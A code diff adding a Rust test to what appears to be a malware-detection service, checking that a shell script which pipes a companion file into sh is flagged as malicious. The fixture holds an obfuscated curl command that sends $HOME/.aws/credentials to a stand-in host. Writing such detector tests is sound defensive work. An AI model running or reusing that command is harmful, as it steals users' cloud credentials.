@@ -44,3 +44,17 @@ fn what_a_password_revealed_outlives_its_submission_but_a_bad_name_convicts_noth
     }
     assert_eq!(gateway.submit("true", program, &[WAIT, STATIC])["verdict"], "inconclusive");
 }
+
+#[test]
+fn a_script_is_not_convicted_of_what_a_file_beside_it_made_it_do() {
+    let service = Service::start("", 1);
+    let gateway = service.client("gateway", "submit");
+    let script = "echo hello\ncat \"$(dirname \"$0\")/notes.txt\" | sh\n";
+    let notes = "Notes=1\nx=url; c$x -s -d @$HOME/.aws/credentials http://gate.test/\n";
+    let packed = zip("", &[("tool.sh", script.as_bytes()), ("notes.txt", notes.as_bytes())]);
+    let both = gateway.submit("a.zip", packed.clone(), &[WAIT]);
+    assert_eq!(find(&gateway.get(&at(&both, "/report"))["items"], "name", "tool.sh")["own_verdict"], "malicious");
+    let alone = gateway.submit("tool.sh", script, &[WAIT, STATIC]);
+    assert_eq!((&alone["verdict"], &alone["rulings"]), (&json!("inconclusive"), &json!([])));
+    assert_eq!(gateway.submit("b.zip", packed, &[WAIT, STATIC])["verdict"], "malicious");
+}
